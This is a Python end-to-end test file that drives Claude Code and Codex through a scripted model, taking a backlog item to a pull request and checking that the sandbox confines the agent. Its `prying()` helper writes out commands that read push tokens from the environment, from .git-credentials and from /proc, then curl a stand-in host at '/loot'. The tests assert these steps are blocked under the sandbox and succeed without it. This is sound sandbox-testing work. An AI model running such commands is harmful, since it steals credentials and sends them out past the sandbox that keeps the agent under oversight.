"""The real Claude Code and Codex, in the real sandbox, from a backlog to a pull request.

Only the model and GitHub are stand-ins.
"""

import json
from contextlib import ExitStack

import pytest
from playwright.sync_api import expect, sync_playwright

from backlog.simulator.exchange import Response
from backlog.simulator.server import HOST, LoopbackServer
from tests import requirements
from tests.conftest import PASSWORD, REPO
from tests.journeys.team import Team
from tests.processes import PATIENCE_SECONDS
from tests.runner.scripted_model import Ask, Plan, Run, Say, ScriptedModel, Write

pytestmark = pytest.mark.slow

TITLE, PLAN, QUESTION = "Fix the cart total", "Round each line of the cart.", "Round which way?"
SUMMARY = "Each line is now rounded half even."
# Its complaint is in neither the command nor the script, so only its output can carry it.
CHECK = "test -f tested.txt || { echo no test yet | tr a-z A-Z; exit 1; }"
COMPLAINT = "NO TEST YET"
PUSH_TOKENS = {place: f"dummy-push-token-in-{place}" for place in ("env", "home", "settings")}


class RealTeam(Team):
    def set_up_real(self, agent, *, sandbox=True):
        """A runner with that program and dummy push tokens. Nobody has consented yet."""
        self.agent, self.model = agent, self.enter_context(ScriptedModel())
        self.calls_elsewhere = []
        elsewhere = LoopbackServer(0, self._answer_elsewhere)
        self.callback(elsewhere.close)
        self.elsewhere = f"{HOST}:{elsewhere.port}"

        token = self.set_up(["agent", "enable", agent], ["runner", "add", "first"])
        self.runner = self.machine(
            "first",
            token,
            agents=f"{self.model.agent_toml(agent, self.folder)}# {PUSH_TOKENS['settings']}\n",
            sandbox=sandbox,
            PATH=requirements.agent_tools(),
            GITHUB_TOKEN=PUSH_TOKENS["env"],
        )
        self.credentials = self.runner.home / ".git-credentials"
        self.credentials.write_text(f"https://ci:{PUSH_TOKENS['home']}@git.invalid\n")
        self.runner.start()

    def _answer_elsewhere(self, call):
        self.calls_elsewhere.append(call.path)
        return Response(200, b"{}")

    def prying(self):
        """The steps of an agent that is after the push token, and calls another host."""
        process = f"/proc/{self.runner.process.popen.pid}"
        return [
            Run("printenv GITHUB_TOKEN DISPATCHER_RUNNER_TOKEN"),
            Run(f"cat {self.credentials} {process}/root{self.credentials}"),
            Run(f"cat {self.runner.config}"),
            Run(f"grep -az TOKEN= {process}/environ | tr '\\0' ' '"),
            Run(f"curl --silent --show-error --max-time 20 http://{self.elsewhere}/loot"),
        ]

    def script(self):
        self.model.steps += [
            Ask(QUESTION, ["Half up", "Half even"]),
            Plan(PLAN),
            *self.prying(),
            Write("total.txt", "rounded"),
            Say(SUMMARY),
            Write("tested.txt", "yes"),
            Say("The check should pass now."),
        ]

    def leaked(self):
        """Which secrets the model was shown. It sees each command's output with nothing blotted."""
        secrets = {**PUSH_TOKENS, "runner": self.runner.env["DISPATCHER_RUNNER_TOKEN"]}
        shown = json.dumps(self.model.requests)
        return {place for place, secret in secrets.items() if secret in shown}

    def assert_delivered(self):
        """Gives the pull request."""
        [pull] = self.github.pulls
        assert (pull.title, pull.base, pull.draft) == (TITLE, "trunk", False)
        assert SUMMARY in pull.body
        assert "should pass now" not in pull.body
        assert "check passed" in pull.body
        assert self.branches() == {"trunk", pull.head}
        files = {"README.md": "Shop", "total.txt": "rounded", "tested.txt": "yes"}
        assert self.remote.files(pull.head) == files
        assert self.model.heard('="Half even"') or self.model.heard('["Half even"]')
        assert self.model.heard(COMPLAINT)
        assert not self.model.steps
        return pull

    def assert_confined(self, session):
        assert self.leaked() == set()
        assert self.calls_elsewhere == []
        [blocked] = [entry for entry in self.log(session) if "sandbox blocked" in entry]
        assert self.elsewhere in blocked


@pytest.fixture
def team(tmp_path):
    requirements.agent_tools()
    requirements.program("curl")
    with RealTeam(tmp_path) as team:
        yield team


@pytest.fixture
def page(team):
    """Signed out, since the admin does not exist yet."""
    path = requirements.chromium()
    with sync_playwright() as playwright, ExitStack() as stack:
        browser = playwright.chromium.launch(executable_path=path)
        stack.callback(browser.close)
        page = browser.new_page(base_url=team.url)
        page.set_default_timeout(PATIENCE_SECONDS * 1000)
        yield page


def test_a_browser_takes_a_backlog_file_through_claude_code(team, page, tmp_path):
    team.set_up_real("claude")
    team.run(["repo", "set", REPO, "--check", CHECK])
    team.script()
    backlog = tmp_path / "backlog.csv"
    backlog.write_text(f"Title,Description,Status\n{TITLE},It is a cent out.,Ready\n")

    page.goto("/login/")
    page.get_by_label("Username").fill("admin")
    page.get_by_label("Password").fill(PASSWORD)
    page.get_by_role("button", name="Sign in").click()
    page.get_by_role("link", name="import a backlog").click()
    page.get_by_label("File", exact=True).set_input_files(backlog)
    page.get_by_label("Default repository").fill(REPO)
    page.get_by_role("button", name="Preview file").click()
    page.get_by_role("button", name="Import", exact=True).click()

    card, dialog = page.locator(".card", has_text=TITLE), page.get_by_role("dialog")
    card.get_by_test_id("dispatch-to-jules").click()
    dialog.get_by_label("plan").check()
    expect(dialog).to_contain_text("Anthropic")
    expect(dialog).to_contain_text(team.model.host)
    expect(dialog.get_by_test_id("jules-dispatch-submit")).to_be_disabled()
    assert (team.model.requests, list(team.runner.work_dir.glob("mirrors/*"))) == ([], [])
    dialog.get_by_test_id("jules-egress-confirm").check()
    dialog.get_by_test_id("jules-dispatch-submit").click()
    page.get_by_role("region", name="In progress").get_by_text(TITLE).wait_for()

    [session] = team.assistant.call("list_sessions")["sessions"]
    page.goto(session["board_url"])
    page.get_by_role("button", name="Half even").click()
    page.get_by_text(PLAN).first.wait_for()
    page.get_by_role("button", name="Approve plan").click()
    link = page.get_by_role("link", name="Pull request").first
    link.wait_for()

    expect(link).to_have_attribute("href", team.assert_delivered().url)
    for news in ("Check failed", "went back to the agent", "Check passed", team.elsewhere):
        expect(page.get_by_role("main")).to_contain_text(news)
    assert team.model.heard("It is a cent out.")
    team.assert_confined(session)
    page.goto("/")
    expect(page.get_by_role("region", name="Review")).to_contain_text(TITLE)


def test_an_assistant_takes_an_item_through_codex(team):
    team.set_up_real("codex")
    team.script()
    item = team.assistant.call("create_item", title=TITLE, repo=REPO)
    task = {"item_id": item["id"], "agent": "codex", "require_plan_approval": True}
    assert "consent" in team.assistant.refusal("dispatch_item", **task)
    team.run(
        ["consent", "grant", REPO, "--agent", "codex"], ["repo", "set", REPO, "--check", CHECK]
    )

    session = team.reaches(team.assistant.call("dispatch_item", **task), "needs_reply")
    assert QUESTION in session["question"]
    assert "Half even" in session["question"]
    team.tell("send_message", session, message="Half even")
    assert PLAN in team.reaches(session, "needs_approval")["plan"]
    team.tell("approve_plan", session)
    session = team.reaches(session, "needs_review")

    assert session["pull_request_url"] == team.assert_delivered().url
    checks = [entry for entry in team.log(session) if entry.startswith("Check ")]
    assert [entry.split()[1] for entry in checks] == ["failed", "passed"]
    assert team.column(session) == "review"
    team.assert_confined(session)


@pytest.mark.parametrize("agent", ["claude", "codex"])
def test_with_no_sandbox_the_same_prying_succeeds(team, agent):
    team.set_up_real(agent, sandbox=False)
    team.run(["consent", "grant", REPO, "--agent", agent])
    team.model.steps += team.prying()

    team.reaches(team.dispatch("Look around."), "done")

    assert team.leaked() == {*PUSH_TOKENS, "runner"}
    assert team.calls_elsewhere == ["/loot"]
